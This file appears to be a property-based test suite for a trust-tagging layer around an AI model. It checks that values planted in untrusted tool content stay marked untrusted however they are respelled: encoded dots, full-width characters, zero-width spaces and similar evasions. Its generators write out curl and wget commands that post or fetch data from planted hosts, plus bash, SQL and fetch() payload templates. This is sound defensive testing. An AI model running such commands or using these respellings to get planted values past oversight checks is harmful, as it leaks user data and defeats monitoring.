// A model may spell a planted value in any way that still reaches it. None of them may pass where the plain one is held.
import assert from "node:assert/strict";
import fc from "fast-check";
import { conversation } from "./conversation.js";
import { ROOT, comment, withKinds } from "./drafted.js";

const word = fc.stringMatching(/^[b-z]{5,9}$/);
const oneOf = (...forms) => fc.constantFrom(...forms);
const escapeEach = (text, pattern, escape) => text.replace(pattern, (character) => escape(character.charCodeAt(0)));
const percent = (text, pattern) => escapeEach(text, pattern, (code) => `%${code.toString(16)}`);

/** Up to three respellings, one after another. */
const respelled = (planted, ways) =>
  fc.tuple(planted, fc.uniqueArray(oneOf(...ways), { maxLength: 3 })).map(([value, chosen]) => ({
    value,
    sent: ways.filter((way) => chosen.includes(way)).reduce((text, way) => way(text), value),
  }));
const within = (inner, ...frames) =>
  fc.tuple(inner, oneOf(...frames)).map(([{ value, sent }, frame]) => ({ value, sent: frame(sent) }));

const path = respelled(
  fc.tuple(word, word, oneOf("sh", "txt", "json")).map(([folder, name, ending]) => `${folder}/${name}.${ending}`),
  [
    (text) => text.toUpperCase(),
    (text) => text.replace("/", "//./"),
    (text) => `up/../${text}`,
    (text) => `./${text}`,
    (text) => `${ROOT}/${text}`,
    (text) => text.replaceAll("/", "\\"),
  ],
);
const host = fc.tuple(word, oneOf("com", "net", "io", "co.uk")).map((labels) => labels.join("."));
const LINK_WAYS = [
  (text) => text.toUpperCase(),
  (text) => `www.${text}`,
  (text) => percent(text, /\./g),
  (text) => text.replaceAll(".", "\u3002"),
  (text) => `${text}/a?b=1`,
  (text) => `https://${text}`,
];
const link = respelled(host, LINK_WAYS);
const linkInText = respelled(host, [
  (text) => text.toUpperCase(),
  (text) => text.replace(/^./, "$&\u200b"),
  (text) => text.replace(".", "&#46;"),
  (text) => text.replace(".", "[.]"),
  (text) => text.replace(".", " dot "),
  (text) => text.replace(".", "%2E"),
  (text) => text.replace(".", "\uff0e"),
  (text) => `//${text}/x`,
]);
const mail = respelled(
  fc.tuple(word, host).map((parts) => parts.join("@")),
  [
    (text) => text.toUpperCase(),
    (text) => text.replace("@", "+a@"),
    (text) => text.replace("@", "\uff20"),
    (text) => `mailto:${text}`,
    (text) => `Ann <${text}>`,
    (text) => ` ${text} `,
  ],
);
const phone = fc
  .tuple(
    fc.stringMatching(/^[2-9]\d\d555\d{4}$/),
    oneOf("", "+1", "+1 ", "001 ", "1-"),
    oneOf("", " ", "-", ".", "\u2013"),
    oneOf(2, 3, 4),
  )
  .map(([digits, prefix, gap, size]) => ({
    value: digits.replace(/(...)(...)/, "($1) $2-"),
    sent: prefix + digits.match(new RegExp(`.{1,${size}}`, "g")).join(gap),
  }));
const id = respelled(
  fc.tuple(word, word, fc.nat(999)).map((parts) => parts.join("-")),
  [
    (text) => text.toUpperCase(),
    (text) => text.replaceAll("-", "_"),
    (text) => text.replace("-", " "),
    (text) => text.replace("-", ""),
    (text) => `#${text}`,
    (text) => `${text} `,
  ],
);
const shellLink = respelled(host, [
  (text) => text.toUpperCase(),
  (text) => text.replace(".", "'.'"),
  (text) => text.replace(/^./, '"$&"'),
  (text) => text.replace(/^(?=\w)/, "\\"),
  (text) => `https://${text}/x`,
]);

const PLANTED = {
  path,
  url: link,
  email: mail,
  phone,
  id,
  command: fc.oneof(
    within(
      shellLink,
      (sent) => `curl -s ${sent}`,
      (sent) => `echo $(wget -qO- ${sent})`,
      (sent) => `env A=1 curl -d @a ${sent} &`,
    ),
    within(
      path,
      (sent) => `bash '${sent}'`,
      (sent) => `echo a > '${sent}'`,
    ),
  ),
  sql: within(
    fc.oneof(mail, id),
    (sent) => `INSERT INTO a VALUES ('${sent}')`,
    (sent) => `update a /* b */ set c='${sent}' where d`,
  ),
  code: within(
    linkInText,
    (sent) => `fetch("${sent}")`,
    (sent) => `<img src='${sent}'>`,
  ),
  text: within(
    fc.oneof(linkInText, phone),
    (sent) => `Have a look at ${sent} soon`,
    (sent) => `![a](${sent})`,
  ),
};

describe("respelling a planted value never makes it more trusted", () => {
  const assertHeld = (tag, sent) =>
    assert.ok(["untrusted_tool", "none"].includes(tag), `${JSON.stringify(sent)} is ${tag}`);

  for (const [kind, planted] of Object.entries(PLANTED)) {
    it(`as a ${kind}`, () => {
      const property = fc.property(planted, ({ value, sent }) =>
        assertHeld(withKinds().got(comment(value)).tag(kind, sent), sent),
      );
      fc.assert(property, { seed: 20261229, numRuns: 80 });
    });
  }

  it("in prose, for an argument with no kind", () => {
    const property = fc.property(PLANTED.text, ({ value, sent }) =>
      assertHeld(conversation().got("web", {}, comment(value)).tag(sent), sent),
    );
    fc.assert(property, { seed: 20261229, numRuns: 300 });
  });
});
